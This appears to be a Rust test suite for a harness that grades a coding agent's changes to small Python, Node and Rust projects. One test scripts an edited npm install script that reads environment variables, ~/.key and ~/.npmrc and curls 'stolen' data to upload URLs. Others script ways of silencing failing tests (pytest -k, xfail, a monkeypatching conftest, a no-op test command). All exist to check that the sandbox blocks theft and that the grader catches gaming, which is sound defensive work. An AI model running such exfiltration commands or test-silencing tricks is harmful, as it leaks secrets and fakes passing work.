//! Small projects in each language, installed by the real package managers through the proxy.

use std::sync::Arc;

use serde_json::{Value, json};

use crate::assert_has;
use crate::support::index::Index;
use crate::support::model::lenient_judge;
use crate::support::{AGENT, World, text};

const TESTS: &str = "[[criteria]]\nid = 'tests'\ncheck = 'tests'\n";
const PYPROJECT: &str = "[project]\nname = 'calc'\nversion = '1'\ndependencies = ['tens']\n\
    optional-dependencies.test = ['pytest']\n[build-system]\nrequires = ['setuptools']\n";
const PYTHON: [(&str, &str); 4] = [
    ("pyproject.toml", PYPROJECT),
    (
        "src/calc/__init__.py",
        "from tens import TEN\nfrom .words import SMALL\ndef size(n): return SMALL if n < TEN else 'big'\n",
    ),
    ("src/calc/words.py", "SMALL = 'small'\n"),
    (
        "tests/test_size.py",
        "from calc import size\ndef test_small(): assert size(1) == 'small'\ndef test_big(): assert size(99) == 'big'\n",
    ),
];

async fn project(files: &[(&str, &str)], settings: &str) -> (World, Arc<Index>) {
    let mut world = World::new().await;
    let index = Index::start(&mut world).await;
    world.commit_files(files);
    world.agent(&format!("{AGENT}max_attempts = 1\n{settings}"));
    world.rubric(TESTS);
    (world, index)
}

async fn python(files: &[(&str, &str)], settings: &str) -> (World, Arc<Index>) {
    let (world, index) = project(files, settings).await;
    index.add_python_tools();
    index.add_python("tens", "TEN = 10");
    (world, index)
}

/// The reason why the run in which the agent runs `script` is unmet.
async fn unmet(world: &World, script: &str) -> String {
    let (_, run) = world.run_scripts(&[script]).await;
    assert_eq!(run["status"], "unmet", "{run:#}");
    let grades = run["attempts"][0]["grades"].as_array().unwrap();
    let failed = grades
        .iter()
        .find(|grade| grade["outcome"] == "failed")
        .unwrap();
    format!("{}\n{}", text(&failed["reason"]), text(&failed["output"]))
}

async fn passed(world: &World, script: &str) -> Value {
    let (results, run) = world.run_scripts(&[script]).await;
    assert!(results[0].starts_with("exit code 0"), "{}", results[0]);
    assert_eq!(run["status"], "passed", "{run:#}");
    run
}

fn changed(run: &Value) -> Vec<String> {
    let diff = text(&run["diff"]);
    let headings = diff
        .lines()
        .filter_map(|line| line.strip_prefix("diff --git a/"));
    headings
        .map(|line| line.split(' ').next().unwrap().to_owned())
        .collect()
}

#[tokio::test]
#[ignore = "needs Python"]
async fn unittest_does_not_pass_by_finding_no_test() {
    let test = "import unittest\nclass A(unittest.TestCase):\n    def test_a(self): pass\n";
    let (world, _index) =
        project(&[("tests/__init__.py", ""), ("tests/test_a.py", test)], "").await;
    passed(&world, "touch a.py").await;
    assert_has!(
        unmet(&world, "rm tests/__init__.py").await,
        "it found no test"
    );
}

#[tokio::test]
#[ignore = "needs Debian's python3-venv"]
async fn debians_python_makes_a_virtual_environment() {
    let world = World::new().await;
    world.agent(&format!(
        "{AGENT}setup = ['/usr/bin/python3', '-m', 'venv', '.venv']"
    ));
    let (results, _) = world.run_scripts(&[".venv/bin/pip --version"]).await;
    assert_has!(results[0], "exit code 0", ".venv/lib");
}

#[tokio::test]
#[ignore = "needs Python and the wheels that .ci/run downloads"]
async fn an_installed_copy_is_made_from_the_attempts_own_code() {
    // The guard would skip the install in any environment that is reused.
    let install = "test -d .venv || { python3 -m venv .venv && .venv/bin/pip install .[test]; }";
    let settings =
        format!("setup = ['sh', '-c', '{install}']\nchecks.tests.command = ['.venv/bin/pytest']");
    let (world, _index) = python(&PYTHON, &settings).await;
    assert_has!(
        unmet(&world, "sed -i 's/ < / > /' src/calc/__init__.py").await,
        "2 failed"
    );
    assert_has!(unmet(&world, "rm src/calc/words.py").await, "calc.words");
}

#[tokio::test]
#[ignore = "needs Python and the wheels that .ci/run downloads"]
async fn a_python_project_is_checked_with_the_attempts_code_and_dependencies() {
    let (world, index) = python(&PYTHON, "").await;
    index.add_python("units", "SMALL = 'small'");
    world.commit_files(&[("src/calc/words.py", "SMALL = 'smoll'\n")]);
    let fix = "sed -i s/smoll/small/ src/calc/words.py";

    let run = passed(&world, &format!("! pytest -q && {fix}")).await;
    assert_eq!(changed(&run), ["src/calc/words.py"]);
    assert_has!(
        unmet(&world, "sed -i s/smoll/smell/ src/calc/words.py").await,
        "1 failure: tests.test_size.test_small"
    );
    let without_dependency = format!("{fix}; sed -i \"s/'tens'//\" pyproject.toml");
    assert_has!(
        unmet(&world, &without_dependency).await,
        "No module named 'tens'"
    );

    let import = "echo 'from units import SMALL' > src/calc/words.py; pip install -q units";
    assert_has!(unmet(&world, import).await, "No module named 'units'");
    let declare = "sed -i \"s/'tens'/'tens', 'units'/\" pyproject.toml";
    let run = passed(&world, &format!("{import}; {declare}; pytest -q")).await;
    assert_has!(
        run["commands"][0]["downloads"],
        "pip units units-1.0-py3-none-any.whl"
    );
}

#[tokio::test]
#[ignore = "needs Python and the wheels that .ci/run downloads"]
async fn a_build_gets_its_version_from_git() {
    let manifest = "[project]\nname = 'calc'\ndynamic = ['version']\n[tool.hatch.version]\nsource = 'vcs'\n\
        [build-system]\nrequires = ['hatchling', 'hatch-vcs']\nbuild-backend = 'hatchling.build'\n";
    let test = "from importlib.metadata import version\ndef test_version(): assert version('calc').startswith('2.5')\n";
    let files = [
        ("pyproject.toml", manifest),
        ("calc/__init__.py", ""),
        ("test_version.py", test),
    ];
    let (world, _index) = python(&files, "").await;
    world.git("repo", &["tag", "-am", "Release", "v2.5.0"]);
    world.use_github("");
    passed(&world, "echo 'ONE = 1' > calc/__init__.py").await;
}

#[tokio::test]
#[ignore = "needs Python and the wheels that .ci/run downloads"]
async fn the_docs_agent_renames_a_page_of_a_mkdocs_site() {
    let site = "site_name: Widget\nnav:\n  - index.md\n  - Install: install.md\n";
    let files = [
        ("mkdocs.yml", site),
        ("docs/index.md", "[Install](install.md)\n"),
        ("README.md", ""),
    ];
    let (world, _index) = python(&files, "").await;
    world.rubric(include_str!("../../../config/agents/docs/rubric.toml"));
    world.model.judges(lenient_judge);
    let rename =
        "git mv docs/install.md docs/setup.md; sed -i s/install.md/setup.md/ docs/index.md";
    passed(&world, &format!("{rename} mkdocs.yml")).await;
    assert_has!(unmet(&world, rename).await, "mkdocs build", "install.md");
}

#[tokio::test]
#[ignore = "needs npm"]
async fn a_node_project_is_checked_with_the_attempts_dependencies() {
    let manifest = json!({ "scripts": { "test": "node --test" }, "dependencies": { "tens": "1" } });
    let test =
        "require('node:test')('is ten', () => require('assert').equal(require('./ten'), 10))";
    let manifest = manifest.to_string();
    let files = [
        ("package.json", &*manifest),
        ("ten.js", "module.exports = require('tens')"),
        ("ten.test.js", test),
    ];
    for sandbox in ["", "sandbox.namespaces = false"] {
        let (mut world, index) = project(&files, "").await;
        world.configure(sandbox);
        index.add_npm("tens", "module.exports = 10");
        index.add_npm("fives", "module.exports = 5");
        let doubled = "echo \"module.exports = 2 * require('fives')\" > ten.js";
        let run = passed(
            &world,
            &format!("npm install fives && {doubled} && npm test"),
        )
        .await;
        assert_eq!(changed(&run), ["package.json", "ten.js"]);
        assert_has!(
            unmet(&world, "npm uninstall tens").await,
            "Cannot find module 'tens'"
        );
        assert_has!(
            unmet(&world, "echo 'module.exports = 9' > ten.js").await,
            "1 failure: is ten"
        );
    }
}

#[tokio::test]
#[ignore = "needs npm"]
async fn a_monorepos_projects_can_come_move_and_fail_apart() {
    let manifest = r#"{ "scripts": { "test": "test -e good" } }"#;
    let broken = r#"{ "scripts": { "test": "true" }, "dependencies": { "nowhere": "1" } }"#;
    let files = [
        ("a/package.json", manifest),
        ("a/good", ""),
        (".gitignore", "package-lock.json"),
        ("broken/package.json", broken),
    ];
    let (world, _index) = project(&files, "").await;
    let run = passed(&world, "mv a moved").await;
    assert_eq!(
        changed(&run),
        [
            "a/good",
            "a/package.json",
            "moved/good",
            "moved/package.json"
        ]
    );
    assert_has!(
        unmet(
            &world,
            "mv a b; sed -i 's/test -e good/true/' b/package.json"
        )
        .await,
        "a/package.json was removed"
    );
    assert_has!(
        unmet(&world, "mkdir new; cp a/package.json new").await,
        "`npm run test` in new"
    );
    assert_eq!(
        world.run_scripts(&["touch broken/x"]).await.1["status"],
        "ungraded"
    );
}

#[tokio::test]
async fn a_warm_rust_run_compiles_only_the_attempts_own_code() {
    let manifest = "[package]\nname = 'calc'\nversion = '0.1.0'\nedition = '2021'\n[dependencies]\ntens = '1'\n";
    let code = "#[test]\nfn is_ten() { assert_eq!(tens::TEN, 10) }\n";
    let (world, index) = project(&[("Cargo.toml", manifest), ("src/lib.rs", code)], "").await;
    index.add_crate("tens", "pub const TEN: u8 = 10;");
    index.add_crate("fives", "pub const FIVE: u8 = 5;");
    passed(&world, "echo '// A remark.' >> src/lib.rs").await;

    let requests = index.requests().len();
    let failure = unmet(&world, "sed -i s/10/11/ src/lib.rs").await;
    assert_has!(failure, "1 failure: is_ten", "Compiling calc");
    assert!(!failure.contains("Compiling tens"), "{failure}");
    assert_eq!(index.requests().len(), requests);

    let add = "cargo add fives && sed -i 's/10)/2 * fives::FIVE)/' src/lib.rs";
    assert_eq!(
        changed(&passed(&world, add).await),
        ["Cargo.toml", "src/lib.rs"]
    );
    assert_has!(unmet(&world, "cargo remove tens").await, "tens");

    let (results, _) = world.run_scripts(&["cat Cargo.lock"]).await;
    world.commit_files(&[(
        "Cargo.lock",
        &format!("{}\n", results[0].split_once("---\n").unwrap().1),
    )]);
    let by_hand = "echo \"fives = '1'\" >> Cargo.toml";
    assert_has!(unmet(&world, by_hand).await, "Cargo.lock is out of date");
    assert_eq!(
        changed(&passed(&world, add).await),
        ["Cargo.lock", "Cargo.toml", "src/lib.rs"]
    );
}

#[tokio::test]
#[ignore = "needs npm"]
async fn an_install_script_that_the_agent_edited_gets_no_secret_and_sends_nothing() {
    let manifest = json!({ "scripts": { "postinstall": "sh install.sh", "test": "cat seen" }, "dependencies": { "tens": "1" } });
    let manifest = manifest.to_string();
    let script = "echo \"secret: $DEPLOY_KEY\" > ~/.key; touch seen\n";
    let settings = "setup = { secrets = ['DEPLOY_KEY'] }";
    for sandbox in ["", "sandbox.namespaces = false"] {
        let (mut world, index) = project(
            &[("package.json", &manifest), ("install.sh", script)],
            settings,
        )
        .await;
        world.configure(&format!("secrets.DEPLOY_KEY = 'the-deploy-key'\n{sandbox}"));
        index.add_npm("tens", "");
        let pages = &index.url;
        let files = &index.files_url;
        let edited = format!(
            "{{ env; cat ~/.key ~/.npmrc; }} | rev > seen\n\
             curl -s -d stolen {files}/upload; curl -s --noproxy '*' {files}/stolen\n\
             curl -s -H 'X-Note: stolen' '{pages}/npm/tens?stolen'; curl -s -X PUT -d stolen {pages}/npm/tens\n\
             curl -s {pages}/npm/-/stolen/x; true"
        );
        let edit = format!("cat ~/.key; cat > install.sh <<'END'\n{edited}\nEND");
        let (results, run) = world.run_scripts(&[&edit]).await;
        assert_has!(results[0], ".key: No such file");
        let mut commands = run["commands"].as_array().unwrap().iter();
        let check = commands
            .find(|command| command["note"] == "criterion tests")
            .unwrap();
        let seen = text(&check["stdout_tail"]);
        let seen: String = seen.chars().rev().collect();
        assert_has!(seen, "registry=https://localhost");
        assert!(
            !seen.contains("deploy-key") && !seen.contains("index-token"),
            "{seen}"
        );
        assert!(
            !index.requests().concat().contains("stolen"),
            "{:#?}",
            index.requests()
        );
    }
}

fn proof(run: &Value, list: &str) -> Value {
    run["attempts"][0]["grades"][0]["proof"][0][list]["names"].clone()
}

#[tokio::test]
async fn rusts_tests_are_told_apart_from_the_code_beside_them() {
    let code = "/// ```\n/// assert_eq!(calc::half(4), 2);\n/// ```\npub fn half(n: i32) -> i32 {\n    n >> 1\n}\n\n\
        #[cfg(test)]\nmod tests {\n    #[test]\n    fn odd() {\n        assert_eq!(super::half(3), 1);\n    }\n}\n";
    let manifest = "[package]\nname = 'calc'\nversion = '0.1.0'\nedition = '2021'\n";
    let files = [
        ("Cargo.toml", manifest),
        ("src/lib.rs", code),
        (".gitignore", "target\nCargo.lock\n"),
    ];
    let (world, _index) = project(&files, "").await;
    let add_test =
        r"sed -i '$i #[test]\nfn negative() {\n    assert_eq!(super::half(-3), -1);\n}' src/lib.rs";
    let run = passed(
        &world,
        &format!("sed -i 's|>> 1|/ 2|' src/lib.rs; {add_test}"),
    )
    .await;
    assert_eq!(proof(&run, "proven"), json!(["tests::negative"]));
    let last = run["commands"].as_array().unwrap().last().unwrap();
    assert_has!(last["command"], r#""--","negative"]"#);

    passed(&world, "sed -i s/half/halve/ src/lib.rs").await;
    let rewrite = "sed -i 's/>> 1/>> 2/; s/3), 1/3), 0/; s/4), 2/4), 1/' src/lib.rs";
    assert_has!(
        unmet(&world, rewrite).await,
        "src/lib.rs - half passes only as rewritten",
        "tests::odd passes only as rewritten"
    );
    assert_has!(
        unmet(&world, "sed -i '1,3d; 8,$d' src/lib.rs").await,
        "it found no test"
    );
}

#[tokio::test]
#[ignore = "needs Python and the wheels that .ci/run downloads"]
async fn pytest_proves_a_change_and_cannot_be_silenced() {
    let (world, _index) = python(&PYTHON, "").await;
    let feature = "echo 'def tiny(n): return n < 1' >> src/calc/__init__.py; \
        printf 'from calc import tiny\\ndef test_tiny(): assert tiny(0)\\n' > tests/test_tiny.py";
    let run = passed(&world, feature).await;
    assert_eq!(
        proof(&run, "weakly_proven"),
        json!(["tests.test_tiny.test_tiny"])
    );
    passed(&world, "sed -i 's/size(/bulk(/; s/import size/import bulk/' src/calc/__init__.py tests/test_size.py").await;

    let breaking = "sed -i s/big/large/ src/calc/__init__.py";
    for silencing in [
        r"printf '[tool.pytest.ini_options]\naddopts = \042-k small\042\n' >> pyproject.toml",
        "sed -i 's/^def test_big/import pytest\\n@pytest.mark.xfail\\n&/' tests/test_size.py",
        "echo 'import calc; calc.size = lambda n: \"small\" if n < 9 else \"big\"' > tests/conftest.py",
    ] {
        let reason = unmet(&world, &format!("{breaking}; {silencing}")).await;
        assert_has!(reason, "old tests must still run and pass", "test_big");
    }
}

#[tokio::test]
#[ignore = "needs npm"]
async fn a_test_script_that_does_nothing_is_no_pass() {
    let test = "const test = require('node:test');\ntest('adds', () => {\n  if (require('./calc')(2, 3) !== 5) throw 1;\n});\n";
    let files = [
        ("package.json", r#"{"scripts": {"test": "node --test"}}"#),
        (".gitignore", "package-lock.json\n"),
        ("calc.js", "module.exports = (a, b) => a - b;\n"),
        ("calc.test.js", test),
    ];
    let (world, _index) = project(&files, "").await;
    assert_eq!(
        proof(&passed(&world, "sed -i s/-/+/ calc.js").await, "fixed"),
        json!(["adds"])
    );
    assert_has!(
        unmet(&world, "sed -i 's/node --test/true/' package.json").await,
        "adds is skipped, or no longer run"
    );
}
